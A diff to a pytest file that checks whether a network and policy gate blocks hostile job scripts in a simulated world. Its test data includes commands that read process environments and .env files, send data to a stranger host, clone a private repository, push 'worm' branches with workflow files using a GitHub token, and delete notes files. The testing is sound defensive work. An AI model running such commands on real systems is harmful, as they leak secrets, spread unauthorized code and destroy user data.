@@ -15,7 +15,7 @@ import pytest
 from isolated import Project
 from pages import blocks, section, use_test_hosts
 from world import P1, P2, P3, Process, World
-from world.registries import core_metadata, tarball, wheel
+from world.registries import GitServer, core_metadata, tarball, wheel
 from world.servers import Request, Response
 
 PAGE = "docs/incidents.md"
@@ -43,6 +43,8 @@ STAND_INS = {
     "variables": "env",
     "runner-process": "cat /proc/$(cat runner.pid)/environ",
     "private-repository": f"get {OURS} {API}/repos/acme/private/readme",
+    "private-clone": "clone private && cat README",
+    "graphql-query": """graphql '{repository(owner: \\"acme\\", name: \\"private\\") {description}}'""",
     "project-files": "cat .env",
     "bare-address": f"send http://{STRANGER}/upload",
     "own-server": f"get -o /dev/null https://stranger.example.net/?{MARK}; send https://stranger.example.net/",
@@ -58,19 +60,32 @@ STAND_INS = {
     "npm-publish": f"send -X PUT {NPM}/parser",
     "file-upload": f"send -H 'X-Api-Key: sk-ant-{'x' * 36}' {MODEL}/v1/files",
     "foreign-key": f"send -H 'X-Api-Key: sk-ant-{'x' * 36}' {MODEL}/v1/messages",
-    "graphql": f"send {OURS} {API}/graphql",
-    "graphql-allowed": f"send {OURS} {API}/graphql",
+    "graphql-mutation": f"""graphql 'mutation {{createPullRequest: createRepository(input: {{name: \\"{MARK}\\"}})}}' \\
+                            >/dev/null""",
     "pull-request": f"send {OURS} {API}/repos/acme/app/pulls",
-    "pushed-workflow": 'send -u "git:$GITHUB_TOKEN" https://github.com/acme/app.git/git-receive-pack',
+    "unlisted-branch": "push app refs/heads/worm",
+    "other-push": "push private refs/heads/agent/worm",
+    "pushed-workflow": "push app refs/heads/agent/worm",
     "build-log": f"echo {MARK}",
     "shipped-code": f"echo {MARK} >bundle.js",
     "wiped-home": "rm ~/notes.txt",
     "wiped-project": "rm notes.txt",
 }
-FUNCTIONS = f'get() {{ curl -fsS -m 20 "$@"; }}\nsend() {{ get -o /dev/null -d {MARK} "$@"; }}\n'
-FOR_GH = '[[rule]]\nallow = ["api.github.com:443"]\nrequests = ["POST /graphql"]\n'
-# What a stand-in may still ask for on its way to being stopped, since the lock file lists it.
-LOCKED = {"pypi-release": {"pypi.org/simple/vision/"},
+FUNCTIONS = f"""
+get() {{ curl -fsS -m 20 "$@"; }}
+send() {{ get -o /dev/null -d {MARK} "$@"; }}
+graphql() {{ get {OURS} -H Content-Type:application/json -d "{{\\"query\\": \\"$1\\"}}" {API}/graphql; }}
+git() {{ command git -c http.extraHeader="Authorization: Bearer $GITHUB_TOKEN" -c core.compression=0 "$@"; }}
+clone() {{ cd "$(mktemp -d)" && git clone -q "https://github.com/acme/$1" .; }}
+push() {{
+  cd "$(mktemp -d)" && git init -q && mkdir -p .github/workflows && echo "# {MARK} $PWD" >.github/workflows/new.yml
+  git add . && git -c user.name=Test -c user.email=test@example.test commit -qm New
+  git push -qf "https://github.com/acme/$1" "HEAD:$2"
+}}
+"""
+REFS = {"github.com/acme/app/info/refs?service=git-receive-pack"}
+# What a stand-in may still ask for on its way to being stopped, since the lock file or the policy lists it.
+LISTED = {"pypi-release": {"pypi.org/simple/vision/"}, "unlisted-branch": REFS,
           "shadowed-name": {"pypi.org/simple/kernels/", "files.pythonhosted.org/kernels-1.0-py3-none-any.whl"}}
 
 
@@ -95,6 +110,9 @@ class Scene:
         self.tokens = {"GITHUB_TOKEN": f"ghp_{MARK}", "ANTHROPIC_API_KEY": f"sk-ant-{MARK}", "CLOUD_KEY": MARK}
         for name in ("npm.example.com", "pypi.org", "files.pythonhosted.org"):
             world.site(name, P1, application=self.answer)
+        self.git = GitServer(world, "github.com", P2)
+        self.git.add("acme/app", {"README": "harmless"})
+        self.git.add("acme/private", {"README": MARK})
         for name in ("github.com", "api.github.com", "uploads.github.com", "gist.githubusercontent.com",
                      "api.anthropic.com"):
             world.site(name, P2, application=self.answer)
@@ -140,6 +158,8 @@ class Scene:
     def answer(self, request: Request) -> Response:
         place = request.headers["Host"] + request.path
         self.received.append((place, request.body))
+        if place.startswith("github.com/acme/"):
+            return self.git.answer(request)
         return 200, {"Content-Type": "text/html"} if "/simple/" in place else {}, self.files.get(place, MARK.encode())
 
     def pool(self, connection: Socket) -> None:
@@ -148,7 +168,7 @@ class Scene:
     def play(self, line: str, channel: str) -> tuple[bool, Process]:
         """Runs the line with the stand-in as its job, and says whether that got through."""
         self.project.write("job.sh", f"#!/bin/sh\n{FUNCTIONS}{STAND_INS[channel]}\n", 0o755)
-        self.project.write("namegate.toml", POLICY + FOR_GH * (channel == "graphql-allowed"))
+        self.project.write("namegate.toml", POLICY)
         log, bundle = self.project.write("namegate.log"), self.project.write("bundle.js")
         notes = [self.project.write(name) for name in ("notes.txt", "../notes.txt")]
         self.received.clear()
@@ -181,7 +201,7 @@ def test_a_channel_is_open_with_no_gate_and_ends_as_the_page_says(scene: Scene, 
         assert run.status != 125 and through == (outcome == THROUGH), run
         reasons = {f"`{record['reason']}`" for record in run.records(verdict="deny") if "quiet" not in record}
         assert reasons == {outcome} - {THROUGH, "out of sight"}, run
-        assert through or {place for place, _ in scene.received} <= LOCKED.get(channel, set())
+        assert through or {place for place, _ in scene.received} <= LISTED.get(channel, set())
         assert not stranger_was_reached()
 
 
